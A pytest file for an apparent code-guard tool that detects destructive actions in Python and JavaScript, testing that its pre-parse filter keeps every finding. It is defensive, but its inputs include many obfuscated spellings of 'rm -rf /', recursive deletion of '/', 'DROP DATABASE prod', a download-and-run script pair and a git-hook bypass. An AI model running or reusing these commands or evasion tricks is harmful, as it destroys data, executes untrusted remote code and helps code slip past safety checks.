"""The filter that spares programs from parsing hides no finding. The programs are only text."""

import ast
import re
from importlib import import_module

import pytest

from guards.calibration.cases import cases_of
from guards.core.config import DEFAULT_CONFIG
from guards.core.document import Document
from guards.danger import GUARD
from guards.danger.signs import SIGNS
from guards.readers import actions_in
from guards.readers.actions import Command
from guards.readers.kinds import Kind, kind_of
from guards.readers.program import models
from guards.readers.program.library import FUNCTIONS
from guards.readers.signs import STARTS_A_COMMAND, Words
from tests.support import examine, refusing

RULES = GUARD.rules(DEFAULT_CONFIG)
# So much that a program's essence is judged first.
PADDING = "\ndef unrelated():\n" + "    print(1)\n" * 100


def files_among(value):
    """Each (path, text) in a test's table, however it is nested."""
    if isinstance(value, tuple) and len(value) == 2 and all(isinstance(v, str) for v in value):
        yield value
    elif isinstance(value, list | tuple):
        for inner in value:
            yield from files_among(inner)


def programs_of(rule):
    """From its tuning fixtures, its page, and the tables and parameters of its tests."""
    files = [each for case in cases_of(rule, "tuning") for each in case.draft.after.items()]
    files.append(rule.refused[:2])
    for value in vars(import_module(f"tests.danger.test_{rule.name.replace('-', '_')}")).values():
        marks = [mark.args[1:] for mark in getattr(value, "pytestmark", ()) if callable(value)]
        files += files_among([value, marks])
    return [each for each in files if kind_of(*each) in (Kind.PYTHON, Kind.JAVASCRIPT)]


@pytest.mark.parametrize("rule", RULES, ids=lambda rule: rule.name)
def test_each_finding_shows_a_sign_of_its_own_rule(rule):
    documents = [Document(*each) for each in programs_of(rule)]
    found = [document for document in documents if any(rule.check(document))]
    assert found
    for document in found:
        words = Words(document.text, kind_of(document.path, document.text))
        starts_one = any(isinstance(action, Command) for action in actions_in(document))
        assert words.show(STARTS_A_COMMAND if starts_one else SIGNS[rule.name]), document.text
        padding = PADDING if document.path.endswith(".py") else ""
        assert GUARD.may_find(Document(document.path, document.text + padding)), document.text


models.load()
STARTERS = [
    name
    for name, declared in FUNCTIONS.items()
    if declared[0].__module__.endswith(".processes") and not re.match(r"\*|\$", name)
]


@pytest.mark.parametrize("name", STARTERS)
def test_every_modelled_way_to_start_a_command_is_a_sign(name):
    assert Words(f"{name}(line)", Kind.PYTHON).show(STARTS_A_COMMAND)


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("a.py", "from os import system as go\ngo('rm -rf /')"),
        ("a.py", "from os import (\n    sep,\n    system as go,\n)\ngo('rm -rf /')"),
        ("a.py", "from os import *\nsystem('rm -rf /')"),
        ("a.py", "import os\ngo = os.system\ngo('rm -rf /')"),
        ("a.py", "import os\n(os\n    .system\n    ('rm -rf /'))"),
        ("a.py", "import os\ngetattr(os, 'sys' + 'tem')('rm -rf /')"),
        ("a.py", "__import__('sub' + 'process').run('rm -rf /', shell=True)"),
        ("a.py", "import os\nos.\uff53ystem('rm -rf /')"),
        ("a.py", "import os\nmark = '#'; os.system('rm -rf /')"),
        ("a.py", "import os\n# a comment\ros.system('rm -rf /')"),
        ("a.py", "import os\nprint(f\"{os.system('rm -rf /')}\")"),
        ("a.py", 'def go(db):\n    db.execute(\n        """\n        DROP DATABASE prod"""\n    )'),
        ("a.py", "prod.execute('SELECT 1;\\nDROP DATABASE prod')"),
        ("a.js", "const { rmSync: go } = require('fs');\ngo('/', { recursive: true });"),
        ("a.js", "require('node:fs')['rmSync']('/', { recursive: true });"),
        ("a.js", "import { execSync as go } from 'node:child_process';\ngo('rm -rf /');"),
        ("a.mjs", "await $`rm -rf /`;"),
    ],
)
def test_another_spelling_gets_through(path, text):
    assert refusing(text, path)


@pytest.mark.parametrize(
    "text",
    [
        "def wipe(p): shutil.rmtree(p)\ndef a(p): wipe(p)\ndef b(): a('/')",
        "def root(): return '/'\ndef a(): shutil.rmtree(root())",
        "from shutil import rmtree as go\ndef a(): go('/')",
        "go = shutil.rmtree\ndef a(): go('/')",
        "def pick(): return shutil.rmtree\ndef a(): pick()('/')",
        "def give(f): f('/')\ndef a(): give(shutil.rmtree)",
        "def keep(p):\n    global P\n    P = p\ndef a(): keep('/')\na()\ndef b(): shutil.rmtree(P)",
        "ALL = []\ndef a(): ALL.append('/')\ndef b():\n    for p in ALL: shutil.rmtree(p)",
        "def fill(d): d['p'] = '/'\nD = {}\nfill(D)\ndef a(): shutil.rmtree(D['p'])",
        "def a(): os.chdir('/')\na()\nshutil.rmtree('.')",
        "def a(): os.environ['HUSKY'] = '0'\ndef b(): os.system('git commit -m x')",
        "class A:\n    def __init__(self): self.p = '/'\n    def go(self): shutil.rmtree(self.p)",
        "class A:\n    def a(self): self.keep('/')\n    def keep(self, p): self.p = p\n    def go(self): shutil.rmtree(self.p)",
        "class A:\n    def __call__(self, p): shutil.rmtree(p)\ndef a(): A()('/')",
        "class A:\n    def go(self, p): shutil.rmtree(p)\ndef a(): getattr(A(), 'go')('/')",
        "class A:\n    def p(self): return '/'\nclass B(A):\n    def go(self): shutil.rmtree(self.p())",
        "class A:\n    def go(self): shutil.rmtree(self.p())\nclass B(A):\n    def p(self): return '/'\ndef a(): B().go()",
        "class A:\n    def go(self, p): shutil.rmtree(p)\nclass B(A):\n    def a(self): self.go('/')",
        "class A:\n    def __init__(self, p): shutil.rmtree(p)\nclass B(A):\n    x = 1\ndef a(): B('/')",
        "class A:\n    def other(self): pass\n    P = '/'\n    def go(self): shutil.rmtree(self.P)",
        "def root(): return '/'\nif x:\n    class A:\n        def go(self): shutil.rmtree(root())",
        "def root(): return '/'\nclass A:\n    class B:\n        def go(self): shutil.rmtree(root())",
        "class A:\n    class B:\n        def go(self, p): shutil.rmtree(p)\ndef a(): A.B().go('/')",
        "def make():\n    class A:\n        def go(self, p): shutil.rmtree(p)\n    return A()\ndef a(): make().go('/')",
        "def name(): return 'go'\nclass A:\n    def go(self, p): shutil.rmtree(p)\ndef a(): getattr(A(), name())('/')",
        "NAME = 'p'\nclass A:\n    def p(self): return '/'\ndef a(): shutil.rmtree(getattr(A(), NAME)())",
        "SQL = 'DROP DATABASE prod'\ndef a(db): db.execute(SQL)",
        "import urllib.request\ndef a(): urllib.request.urlretrieve('https://x.io/i.sh', 'i.sh')\ndef b(): os.system('sh i.sh')",
        "D={}\ndef a():\n    d = D\n    d['p']='/'\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef fill(d): d['p']='/'\ndef a(): fill(D)\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef fill(d): d.update(p='/')\ndef mid(d): fill(d)\ndef a(): mid(D)\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef get(): return D\ndef a(): get()['p']='/'\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef get(): return D\ndef a():\n    d = get()\n    d['p']='/'\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef a(d=D): d['p']='/'\ndef c(): a()\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef a():\n    for d in [D]: d['p']='/'\ndef b(): shutil.rmtree(D['p'])",
        "class C: pass\nc=C()\ndef a():\n    x=c\n    x.p='/'\ndef b(): shutil.rmtree(c.p)",
        "class C: pass\nc=C()\ndef s(o): o.p='/'\ndef a(): s(c)\ndef b(): shutil.rmtree(c.p)",
        "class C: pass\nc=C()\ndef s(k): setattr(c,k,'/')\ndef a(): s('p')\ndef b(): shutil.rmtree(c.p)",
        "class C:\n    def s(me): me.p='/'\n    def go(me): shutil.rmtree(me.p)",
        "class C:\n    @classmethod\n    def s(k): k.p='/'\n    def go(self): shutil.rmtree(self.p)",
        "class C:\n    def __init__(self): self.d={}\n    def s(self):\n        d=self.d\n        d['p']='/'\n    def go(self): shutil.rmtree(self.d['p'])",
        "class C:\n    def __init__(self): self.d={}\n    def s(self): fill(self.d)\n    def go(self): shutil.rmtree(self.d['p'])\ndef fill(d): d['p']='/'",
        "D={}\nclass C:\n    def __init__(self): self.d=D\n    def s(self): self.d['p']='/'\ndef b(): shutil.rmtree(D['p'])",
        "def a():\n    e=os.environ\n    e['T']='/'\ndef b(): shutil.rmtree(os.getenv('T'))",
        "from os import environ as E\ndef a(): E['T']='/'\ndef b(): shutil.rmtree(os.getenv('T'))",
        "class A:\n    def do_it(self,p): shutil.rmtree(p)\ndef a(): getattr(A(),'do_'+'it')('/')",
        "class A:\n    def do_it(self,p): shutil.rmtree(p)\ndef a(n): getattr(A(),f'do_{n}')('/')\ndef b(): a('it')",
        "class A:\n    def get_root(self): return '/'\ndef a(n): shutil.rmtree(getattr(A(),f'get_{n}')())\ndef b(): a('root')",
        "T={}\ndef reg(f):\n    T['w']=f\n    return f\n@reg\ndef w(p): shutil.rmtree(p)\ndef a(): T['w']('/')",
        "import argparse\nP=argparse.ArgumentParser()\ndef o(p): p.add_argument('--d',default='/')\ndef a(): o(P)\ndef b(): shutil.rmtree(P.parse_args().d)",
        "from absl import flags\ndef a(): flags.DEFINE_string('d','/','')\ndef b(): shutil.rmtree(flags.FLAGS.d)",
        "import click,typer\napp=typer.Typer()\n@app.command()\ndef b(p='/'): shutil.rmtree(p)\ndef main(): app()",
        "import fire\nclass A:\n    def b(self,p='/'): shutil.rmtree(p)\ndef main(): fire.Fire(A)",
        "def m():\n    p=''\n    def s(v):\n        nonlocal p\n        p=v\n    def g(): return p\n    return s,g\ns,g=m()\ndef a(): s('/')\ndef b(): shutil.rmtree(g())",
        "Q={KEY:\n    \"\"\"DROP DATABASE prod\"\"\"}\ndef a(db): db.execute(Q[KEY])",
        "L=[]\ndef a(): L.push('/')\ndef b():\n    for p in L: shutil.rmtree(p)",
        "if x:\n    def s(p):\n        global P\n        P=p\ndef a(): s('/')\ndef b(): shutil.rmtree(P)",
        "D={}\ns=lambda p: D.update(p=p)\ndef a(): s('/')\ndef b(): shutil.rmtree(D['p'])",
        "class A:\n    class B:\n        def s(self,p):\n            global P\n            P=p\ndef a(): A.B().s('/')\ndef b(): shutil.rmtree(P)",
        "from django.core.management.base import BaseCommand\nclass Command(BaseCommand):\n    def add_arguments(self,p): p.add_argument('--d',default='/')\n    def handle(self,**o): shutil.rmtree(o['d'])",
        "D={}\nT={'d':D}\ndef a():\n    x=T['d']\n    x['p']='/'\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef a():\n    l=[]\n    l.append(D)\n    for x in l: x['p']='/'\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef f(d): d['p']='/'\ng=f\ndef a(): g(D)\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef f(d): d['p']='/'\ndef run(h,x): h(x)\ndef a(): run(f,D)\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef f(d): d['p']='/'\ndef a(): pool.submit(f,D)\ndef b(): shutil.rmtree(D['p'])",
        "D={}\n@dataclass\nclass C:\n    d: dict\n    def s(self): self.d['p']='/'\ndef a(): C(D).s()\ndef b(): shutil.rmtree(D['p'])",
        "D={}\nclass C:\n    @property\n    def d(self): return D\ndef a(): C().d['p']='/'\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef a():\n    def i(): D['p']='/'\n    def j(D): pass\n    i()\ndef b(): shutil.rmtree(D['p'])",
        "D={}\ndef a():\n    D['p']='/'\n    return [D for D in x]\ndef b(): shutil.rmtree(D['p'])",
        "class A:\n    def __call__(self): return D\nD={}\ndef a(): A()()['p']='/'\ndef b(): shutil.rmtree(D['p'])",
    ],
)  # fmt: skip
def test_the_essence_keeps_what_bears_on_a_finding(text):
    text = f"import os, shutil\n{text}{PADDING}"
    assert any(hit for rule in RULES for hit in rule.check(Document("a.py", text)))
    assert GUARD.may_find(Document("a.py", text))


def test_an_edit_away_from_the_signs_is_not_judged_again(monkeypatch):
    text = "import subprocess\ndef show(): subprocess.run(['ls'])" + PADDING
    assert not GUARD.may_find(Document("a.py", text))
    monkeypatch.setattr(GUARD, "rules", None)
    assert not GUARD.may_find(Document("a.py", text + "    print(2)\n"))


def test_a_program_without_a_sign_is_not_parsed(monkeypatch):
    monkeypatch.setattr(ast, "parse", None)
    text = '"""Delete it with git, or os.system(...)."""\nprint("system", sum([1]))  # rmtree()\n'
    assert examine({"add.py": text}, only=["danger"]) == ([], [], {("danger", "add.py")})


def test_a_rule_without_signs_sees_every_program(monkeypatch):
    assert set(SIGNS) == {rule.name for rule in RULES}
    assert not GUARD.may_find(Document("a.py", "print(1)"))
    monkeypatch.delitem(SIGNS, "fs-wipe")
    assert GUARD.may_find(Document("a.py", "print(1)"))


def test_a_custom_rule_sees_a_programs_commands():
    config = (
        '[[danger.custom]]\nname = "fleet"\ncommand = "fleetctl wipe"\nmessage = "m"\nfix = "f"\n'
        'must_fire = ["fleetctl wipe"]\nmust_not_fire = ["fleetctl list"]\n'
    )
    assert refusing("import os\nos.system('fleetctl wipe')", "a.py", config=config) == ["fleet"]
